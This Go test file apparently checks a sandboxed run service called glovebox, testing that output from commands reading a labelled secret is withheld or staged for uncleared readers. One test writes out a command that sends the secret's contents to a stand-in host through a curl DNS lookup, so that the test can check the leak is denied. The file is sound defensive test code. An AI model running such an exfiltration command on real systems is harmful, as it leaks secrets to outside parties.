package withheld

import (
	"context"
	"strings"
	"testing"

	"connectrpc.com/connect"
	"google.golang.org/protobuf/types/known/durationpb"

	v1 "github.com/glovebox-dev/glovebox/sdk/go/gen/gloveboxv1"
	"github.com/glovebox-dev/glovebox/test/stack"
)

const toBoth = "cat /inputs/secret; { printf e:; cat /inputs/secret; } >&2; exit 3"

func alone(script string) *v1.CreateRunRequest {
	return &v1.CreateRunRequest{Isolation: "process", Inputs: secret, Command: sh(script)}
}

func TestTheOutputOfARun(t *testing.T) {
	eachReader(t, func(t *testing.T, r reader) {
		once := func() context.Context {
			ctx, call := connect.NewClientContext(r.ctx)
			call.RequestHeader().Set("Idempotency-Key", "once")
			return ctx
		}
		run := stack.Must(r.Runs.CreateRun(once(), alone(toBoth)))(t)
		r.way("CreateRun", wire(run, nil))
		again := stack.Must(r.Runs.CreateRun(once(), alone(toBoth)))(t)
		stack.Equal(t, "the repeat's run", again.Id, run.Id)
		r.way("a repeat", wire(again, nil))
		r.way("a streamed repeat", streamed(r.Runs.StreamRun(once(), &v1.StreamRunRequest{Run: alone(toBoth)})))
		r.way("GetRun", wire(r.Runs.GetRun(r.ctx, &v1.GetRunRequest{Id: run.Id})))
		r.way("AttachRun", streamed(r.Runs.AttachRun(r.ctx, &v1.AttachRunRequest{Id: run.Id})))
		stack.Equal(t, "exit code", run.ExitCode, 3)
		stack.Equal(t, "withheld", run.Withheld, !r.cleared)

		artifacts := stack.Must(r.admin.Artifacts.ListArtifacts(r.ctx, &v1.ListArtifactsRequest{}))(t).Items
		if r.cleared {
			stack.Equal(t, "artifacts", len(artifacts), 0)
			return
		}
		stack.Equal(t, "artifacts, however often it is asked for", len(artifacts), 2)
		r.checkStaged(run.Message, marker, "e:"+marker)
		// An offset past the end would be answered with the output's size.
		_, last, err := rest(r.Runs.AttachRun(r.ctx, &v1.AttachRunRequest{Id: run.Id, StdoutOffset: new(uint64(1000))}))
		stack.Equal(t, "the result after any offset", stack.Must(last, err)(t).GetFinished().GetMessage(), run.Message)
	})
}

func TestStreamsAndTerminals(t *testing.T) {
	eachReader(t, func(t *testing.T, r reader) {
		sandbox := r.sandbox(secret...)
		for name, terminal := range map[string]*v1.TerminalSize{"a stream": nil, "a terminal": {Rows: 24, Columns: 80}} {
			request := &v1.CreateRunRequest{SandboxId: sandbox.ID, Command: sh("cat /inputs/secret; read line; exit 3"), Terminal: terminal, OpenStdin: true}
			stream := stack.Must(r.Runs.StreamRun(r.ctx, &v1.StreamRunRequest{Run: request}))(t)
			stack.Equal(t, "started", stream.Receive(), true)
			id := stream.Msg().GetStarted().GetId()
			attached := stack.Must(r.Runs.AttachRun(r.ctx, &v1.AttachRunRequest{Id: id}))(t)
			stack.Equal(t, "attached", attached.Receive(), true)
			stack.Must(r.Runs.WriteRunInput(r.ctx, &v1.WriteRunInputRequest{Id: id, Data: []byte("\n")}))(t)
			r.way("waiting for "+name, wire(r.Runs.GetRun(r.ctx, &v1.GetRunRequest{Id: id, Wait: durationpb.New(stack.Patience)})))
			r.way("attached to "+name, streamed(attached, nil))
			all, last, err := rest(stream, nil)
			r.way(name, all)
			finished := stack.Must(last, err)(t).GetFinished()
			stack.Equal(t, "exit code", finished.GetExitCode(), 3)
			if !r.cleared {
				stack.Contains(t, strings.Join(r.staged(finished.GetMessage()), ""), marker)
			}
		}
	})
}

func TestAWithheldStreamIsDrainedAndStagedWhole(t *testing.T) {
	const size, script = 12 << 20, "cat /inputs/secret; head -c 12M /dev/zero" // More than a host keeps.
	r := uncleared(t)
	all, last, err := rest(r.Runs.StreamRun(r.ctx, &v1.StreamRunRequest{Run: alone(script)}))
	r.way("the stream", all)
	stack.Equal(t, "ending", stack.Must(last, err)(t).GetFinished().GetEnding(), "exited")
	r.checkStaged(last.GetFinished().GetMessage(), marker+strings.Repeat("\x00", size))

	head := stack.Must(r.Runs.CreateRun(r.ctx, alone(script)))(t)
	stack.Equal(t, "truncated", head.Truncated, false)
	stack.Contains(t, head.Message, "part of stdout is staged")
}

func TestALabelInTheMiddleOfAStream(t *testing.T) {
	eachReader(t, func(t *testing.T, r reader) {
		sandbox := r.sandbox()
		stream := stack.Must(r.Runs.StreamRun(r.ctx, &v1.StreamRunRequest{Run: &v1.CreateRunRequest{
			SandboxId: sandbox.ID, Command: sh("printf before; until [ -s /inputs/secret ]; do sleep 0.01; done; cat /inputs/secret"),
		}}))(t)
		for stream.Receive() && stream.Msg().GetOutput() == nil {
		}
		stack.Equal(t, "the output before the label", string(stream.Msg().GetOutput().GetData()), "before")
		r.labelNow(sandbox)
		all, last, err := rest(stream, nil)
		r.way("the rest", all)
		if finished := stack.Must(last, err)(t).GetFinished(); !r.cleared {
			r.checkStaged(finished.GetMessage(), marker)
		}
	})
}

func TestALabelWhileACallWaits(t *testing.T) {
	eachReader(t, func(t *testing.T, r reader) {
		sandbox, reply := r.sandbox(), make(chan string, 1)
		go func() {
			reply <- wire(r.Runs.CreateRun(r.ctx, &v1.CreateRunRequest{
				SandboxId: sandbox.ID, Command: sh("touch began; until [ -s /inputs/secret ]; do sleep 0.01; done; cat /inputs/secret"),
			}))
		}()
		r.exec(sandbox, "until [ -e began ]; do sleep 0.01; done")
		r.labelNow(sandbox)
		r.way("CreateRun", <-reply)
	})
}

func TestDenialsAndSuggestions(t *testing.T) {
	eachReader(t, func(t *testing.T, r reader) {
		run := stack.Must(r.Runs.CreateRun(r.ctx, alone(`curl -s "http://$(cat /inputs/secret).example/" >/dev/null 2>&1`)))(t)
		stack.Equal(t, "the output", run.Stdout+run.Stderr, "")
		r.way("CreateRun", wire(run, nil))
		r.way("GetRun", wire(r.Runs.GetRun(r.ctx, &v1.GetRunRequest{Id: run.Id})))
		r.way("ListRuns", wire(r.Runs.ListRuns(r.ctx, &v1.ListRunsRequest{})))
		r.way("AttachRun", streamed(r.Runs.AttachRun(r.ctx, &v1.AttachRunRequest{Id: run.Id})))
		for _, runID := range []string{"", run.Id} {
			suggestion, err := r.Policies.SuggestPolicy(r.ctx, &v1.SuggestPolicyRequest{SandboxId: run.SandboxId, RunId: runID})
			r.way("SuggestPolicy", wire(suggestion, err))
			if !r.cleared {
				stack.Refused(t, err, connect.CodePermissionDenied, label, "not cleared")
			}
		}
	})
}

// The message of a command that could not start is the guest's text.
func TestTheMessageOfARun(t *testing.T) {
	r := uncleared(t)
	request := alone("")
	request.Command = []string{"absent"}
	run := stack.Must(r.Runs.CreateRun(r.ctx, request))(t)
	stack.Equal(t, "exit code", run.ExitCode, 127)
	original := stack.Must(r.admin.Runs.GetRun(r.ctx, &v1.GetRunRequest{Id: run.Id}))(t).Message
	stack.Contains(t, original, "absent")

	for key, cleared := range map[reader]bool{r: false, newReader(t, r.admin, "auditor"): false, newReader(t, r.admin, "auditor", "*"): true} {
		got := stack.Must(key.Runs.GetRun(r.ctx, &v1.GetRunRequest{Id: run.Id}))(t)
		listed := stack.Must(key.Runs.ListRuns(r.ctx, &v1.ListRunsRequest{}))(t).Items[0]
		stack.Equal(t, got.Message, strings.Contains(got.Message, original), cleared)
		stack.Equal(t, listed.Message, strings.Contains(listed.Message, original), cleared)
	}
}

func TestAKeyNeedsEveryLabelOfTheTask(t *testing.T) {
	admin := stack.Shared(t).NewTenant(t)
	request := alone("cat /inputs/secret")
	request.Inputs = append([]*v1.Input{{Name: "other", Label: "legal"}}, secret...)
	for cleared, passes := range map[string]bool{"": false, label: false, label + " legal": true, "*": true} {
		r := newReader(t, admin, "runner", strings.Fields(cleared)...)
		r.cleared = passes
		r.way("cleared for "+cleared, wire(r.Runs.CreateRun(r.ctx, request)))
	}
	key := stack.Must(admin.CreateKey(t.Context(), &v1.CreateKeyRequest{Role: "admin", Ceiling: new("")}))(t)
	bounded := reader{Client: stack.Shared(t).ClientFor(t, key.GetKey()), t: t}
	bounded.way("an admin with a ceiling", wire(bounded.Runs.CreateRun(t.Context(), request)))
}

func TestAnApprovalsSummaryIsNotAnnouncedToOtherRunners(t *testing.T) {
	asker := uncleared(t)
	stack.Must(asker.Runs.CreateRun(asker.ctx, &v1.CreateRunRequest{Isolation: "process", Command: []string{"echo", marker}, Policy: "risk: [write]"}))(t)
	for key, sees := range map[reader]bool{asker: true, newReader(t, asker.admin, "approver"): true, newReader(t, asker.admin, "runner", "*"): false} {
		ctx, hangUp := context.WithCancel(key.ctx)
		stream := stack.Must(key.Events.WatchEvents(ctx, &v1.WatchEventsRequest{After: "0"}))(t)
		for stream.Receive() && stream.Msg().Type != "approval.requested" {
		}
		stack.Check(t, stream.Err())
		key.cleared = sees
		key.way("the event", wire(stream.Msg(), nil))
		hangUp()
	}
}
